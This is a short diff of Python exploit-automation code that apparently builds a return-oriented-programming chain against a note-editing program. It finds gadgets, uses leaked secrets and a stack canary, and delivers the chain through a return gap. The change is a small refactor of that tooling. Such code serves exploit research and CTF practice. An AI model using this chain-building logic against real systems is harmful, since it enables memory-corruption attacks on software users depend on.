@@ -42,17 +42,18 @@ def _run(attacker: Attacker) -> None:
     )
 
     starts, note = flow.starts(fixed.__contains__), live.span("saved_note")
-    chain = relay.relay_chain(attacker, code, starts, note, _restored(code, flow, live), secrets)
+    restored = _restored(code, flow, live)
+    chain = relay.relay_chain(attacker, code, starts, note, restored, secrets, canary)
     relay.report_chain(attacker, "find gadgets", chain, live)
 
-    relay.deliver(attacker, target, chain, live, relay.return_gap(code, live, DRAFT.owner), canary)
+    relay.deliver(attacker, target, chain, live, relay.return_gap(code, live, live.owner), canary)
 
 
 def _restored(code: Code, flow: Flow, layout: Layout) -> tuple[tuple[str, int], ...]:
     """The registers that edit_note loads from its frame as it returns: a loader for free."""
     pointer = code.isa.stack_pointer
     machine = Machine({pointer: Stack(0)}, range(0), reach=_LARGEST_FRAME)
-    place = layout.span(DRAFT.owner)
+    place = layout.span(layout.owner)
     stops = [
         stop
         for site in flow.leading_to(flow.returns, through_calls=False)
